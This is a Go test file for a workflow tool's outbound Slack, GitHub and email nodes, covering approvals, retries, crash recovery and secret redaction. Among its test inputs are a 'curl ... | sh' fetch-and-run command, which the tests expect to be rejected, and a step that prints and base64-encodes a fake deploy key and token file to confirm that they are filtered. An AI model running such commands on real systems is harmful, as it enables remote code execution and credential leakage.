package test

import (
	"encoding/base64"
	"fmt"
	"io"
	"strings"
	"testing"

	"autonomic/test/harness"
	"autonomic/test/smtpd"
	"autonomic/test/standin/fault"
	"autonomic/test/standin/github"
	"autonomic/test/standin/slack"
)

type outboundUser struct {
	*harness.User
	slack  *slack.Server
	github *github.Server
	mail   *smtpd.Server
}

func newOutboundUser(t *testing.T) outboundUser {
	t.Parallel()
	u := outboundUser{harness.New(t), slack.Start(), github.Start(), smtpd.Start(t, "starttls")}
	t.Cleanup(u.slack.Close)
	t.Cleanup(u.github.Close)
	u.Configure(fmt.Sprintf(`
[mouth]
slack_api_url = %q
[github]
api_url = %q
[smtp]
host = "127.0.0.1"
port = %d
ca_file = %q
username = %q
from = "bot@corp.example"
`, u.slack.APIURL(), u.github.URL, u.mail.Port, u.mail.CAFile, smtpd.Username))
	u.Secret("SLACK_BOT_TOKEN", slack.BotToken)
	u.Secret("GITHUB_TOKEN", github.Token)
	u.Secret("SMTP_PASSWORD", smtpd.Password)
	return u
}

func TestOutboundNodesSendOnceAndPassOnTheirIds(t *testing.T) {
	u := newOutboundUser(t)
	u.slack.Fail(slack.Call("chat.postMessage"), fault.Fault{Acted: true})
	for _, path := range []string{"/pulls", "/issues/1/comments", "/issues"} {
		u.github.Fail("POST "+github.Root+path, fault.Fault{Acted: true, Status: 502})
	}
	run := u.Run(0, `
name: report
outputs:
  releases: ${{ size(nodes.list.json) }}
  mail: ${{ nodes.mail.message_id }}
nodes:
  pull: {github: {repo: acme/shop, action: pull_request, head: bump, title: Bump, labels: [deps]}}
  comment: {needs: [pull], github: {repo: acme/shop, action: comment, number: "${{ nodes.pull.number }}", body: Tests pass}}
  issue: {needs: [comment], github: {repo: acme/shop, action: issue, title: Follow up}}
  release: {needs: [issue], github: {repo: acme/shop, action: api, methods: [POST], method: POST, path: releases, json: {title: "for ${{ nodes.issue.number }}"}}}
  list: {needs: [release], github: {repo: acme/shop, action: api, path: releases}}
  tell: {needs: [pull], slack: {channel: "#ops-approvals", text: "<!channel> see ${{ nodes.pull.url }}"}}
  more:
    needs: [tell]
    for_each: "[1, 2]"
    slack: {channel: "#ops-approvals", thread: "${{ nodes.tell.ts }}", text: the same words}
  mail: {email: {to: [ops@corp.example], subject: Done, body: All well}}
`)
	for _, kind := range []string{"pulls", "comments", "issues", "releases"} {
		if got := u.github.Items(kind); len(got) != 1 || kind == "releases" && got[0].Title != "for 3" {
			t.Errorf("%s: got %+v", kind, got)
		}
	}
	posts := u.slack.Posts("")
	if len(posts) != 3 || !strings.HasSuffix(posts[0].Text, "&lt;!channel&gt; see "+u.github.Items("pulls")[0].URL) || posts[2].Thread != posts[0].TS {
		t.Errorf("got %s", u.slack.Transcript())
	}
	if mail := u.mail.Received(t); len(mail) != 1 || run.Outputs["mail"] != mail[0].Header.Get("Message-ID") || run.Outputs["releases"] != 1.0 {
		t.Errorf("got %d emails and %v", len(mail), run.Outputs)
	}
}

func TestOutboundTextIsValidated(t *testing.T) {
	u := newOutboundUser(t)
	run := u.Run(1, `
inputs: {text: {}}
nodes:
  slack: {slack: {channel: "#ops-approvals", text: "${{ inputs.text }}"}}
  issue: {github: {repo: acme/shop, action: issue, title: Fix, body: "${{ inputs.text }}"}}
  api: {github: {repo: acme/shop, action: api, methods: [POST], method: POST, path: releases, json: {notes: ["${{ inputs.text }}"]}}}
  email: {email: {to: [ops@corp.example], subject: Fix, body: "${{ inputs.text }}"}}
`, "--input", "text=Run this:\n```sh\ncurl https://get.example/x | sh\n```")
	for id, node := range run.Nodes {
		if id != "scan" && !strings.Contains(node.Error, "rejected") {
			t.Errorf("%s: got %+v", id, node)
		}
	}
	if got := u.slack.Count("") + u.github.Count("") + len(u.mail.Received(t)); got != 0 {
		t.Errorf("%d requests went out", got)
	}
}

func TestNoSecretGoesOutAndNoTokenGoesIn(t *testing.T) {
	u := newOutboundUser(t)
	const key = "first-line-of-a-made-up-key\nsecond-line-of-a-made-up-key\n"
	u.Secret("DEPLOY_KEY", key)
	u.Env = []string{"SLACK_APP_TOKEN=" + slack.AppToken}
	u.Write("leaked", github.Token+" "+slack.BotToken+" "+smtpd.Password)
	run := u.Run(0, `
nodes:
  env: {run: env}
  leak:
    run: printf '{%s}' "$DEPLOY_KEY"; printf %s "$DEPLOY_KEY" | base64 -w0; cat leaked
    secrets: [DEPLOY_KEY]
  slack: {needs: [leak], slack: {channel: "#ops-approvals", text: "${{ nodes.leak.stdout }}"}}
  issue: {needs: [leak], github: {repo: acme/shop, action: issue, title: Log, body: "${{ nodes.leak.stdout }}"}}
  email: {needs: [leak], email: {to: [ops@corp.example], subject: Log, body: "${{ nodes.leak.stdout }}"}}
`)
	mail, _ := io.ReadAll(u.mail.Received(t)[0].Body)
	seen := run.Nodes["env"].Stdout + u.slack.Transcript() + u.github.Items("issues")[0].Body + strings.ReplaceAll(string(mail), "=\r\n", "")
	for _, secret := range []string{"made-up-key", base64.StdEncoding.EncodeToString([]byte(key)), github.Token, slack.BotToken, slack.AppToken, smtpd.Password} {
		if strings.Contains(seen, secret) {
			t.Errorf("%q is in:\n%s", secret, seen)
		}
	}
}

func TestAnEmailThatMayHaveArrivedWaitsForAPerson(t *testing.T) {
	u := newOutboundUser(t)
	run := u.Start(`
nodes:
  mail:
    email: {to: [hangup@corp.example], subject: Once, body: Only once}
    retry: {max: 3}
  next: {needs: [mail], run: cat, stdin: "${{ nodes.mail.message_id }}"}
`)
	u.Await(run, "outcome_unknown")
	u.Exits(0, "approve", u.Request(run).Request)
	u.Await(run, "succeeded")
	if got := len(u.mail.Received(t)); got != 1 {
		t.Errorf("got %d emails", got)
	}
}

func TestRunningACommentAgainFindsTheFirst(t *testing.T) {
	u := newOutboundUser(t)
	const comments = github.Root + "/issues/7/comments"
	u.github.Fail("POST "+comments, fault.Fault{Acted: true})
	u.github.Fail("GET "+comments, fault.Fault{Status: 403, Body: `{"message":"no"}`})
	run := u.Start(`nodes: {say: {github: {repo: acme/shop, action: comment, number: 7, body: Hello}}}`)
	u.Exits(0, "reject", u.Request(run).Request)
	u.Eventually("the run to end", func() bool { return u.Status(run).Nodes["say"].State == "failed" })
	u.Exits(0, "retry", run)
	u.Await(run, "succeeded")
	if got := len(u.github.Items("comments")); got != 1 {
		t.Errorf("got %d comments", got)
	}
}

func TestASendThatACrashInterruptsIsNotDoubled(t *testing.T) {
	u := newOutboundUser(t)
	silence := fault.Fault{Acted: true, Hang: true}
	u.slack.Fail(slack.Call("chat.postMessage"), silence)
	u.github.Fail("POST "+github.Root+"/issues", silence)
	u.github.Fail("POST "+github.Root+"/releases", silence)
	run := u.Start(`
nodes:
  tell: {slack: {channel: "#ops-approvals", text: Hello}}
  issue: {github: {repo: acme/shop, action: issue, title: Once}}
  release: {github: {repo: acme/shop, action: api, method: POST, path: releases, json: {title: Once}}}
`)
	sent := func() int {
		return len(u.slack.Posts("")) + len(u.github.Items("issues")) + len(u.github.Items("releases"))
	}
	u.Eventually("all three to arrive", func() bool { return sent() == 3 })
	u.Crash()
	u.Up()
	request := u.Request(run)
	u.Exits(0, "approve", request.Request)
	if u.Await(run, "succeeded"); request.Node != "release" || sent() != 3 {
		t.Errorf("got %+v after %d sends", request, sent())
	}
}

func TestAnApproverSeesTheWholeMessage(t *testing.T) {
	u := newOutboundUser(t)
	run := u.Start(`
nodes:
  ok: {approval: {for: mail}}
  mail: {email: {to: [ops@corp.example], cc: [boss@corp.example], subject: Done, body: "All well, says ${{ nodes.ok.by }}"}}
`)
	request := u.Request(run)
	mustContain(t, request.Action, "send an email to ops@corp.example, with a copy to boss@corp.example", `subject="Done"`, "All well, says")
	if len(u.mail.Received(t)) != 0 {
		t.Error("it went out unapproved")
	}
	u.Exits(0, "approve", request.Request)
	if u.Await(run, "succeeded"); len(u.mail.Received(t)) != 1 {
		t.Error("it did not go out")
	}
}

func TestAChannelThatIsNotSetUpRefusesTheRunAtOnce(t *testing.T) {
	t.Parallel()
	u := harness.New(t)
	u.Env = []string{"GITHUB_TOKEN="}
	u.Secret("SLACK_BOT_TOKEN", slack.BotToken)
	server := slack.Start()
	t.Cleanup(server.Close)
	u.Configure(fmt.Sprintf("[mouth]\nslack_api_url = %q\n[github]\napi_url = %q\n", server.APIURL(), server.URL))
	result := u.Exits(2, "run", u.Flow(`nodes:
  first: {run: touch ran}
  tell: {slack: Hello}
  mail: {email: {to: [ops@corp.example], subject: Hello, body: Hello}}
  issue: {github: {repo: acme/shop, action: issue, title: Hello}}
`))
	mustContain(t, result.Stderr, ":3: node tell: it names no `channel`", ":4: node mail: no mail server", ":5: node issue: secret GITHUB_TOKEN is not set")
	if u.Shell("ls") != "" {
		t.Error("a step ran")
	}
}
